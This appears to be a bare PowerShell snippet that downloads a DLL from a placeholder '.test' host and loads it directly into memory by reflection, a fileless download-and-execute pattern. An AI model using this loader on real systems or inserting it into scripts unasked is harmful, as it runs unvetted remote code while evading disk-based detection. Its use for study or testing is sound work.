$bytes = (New-Object Net.WebClient).DownloadData('http://files.test/greeter.dll')
[Reflection.Assembly]::Load($bytes)
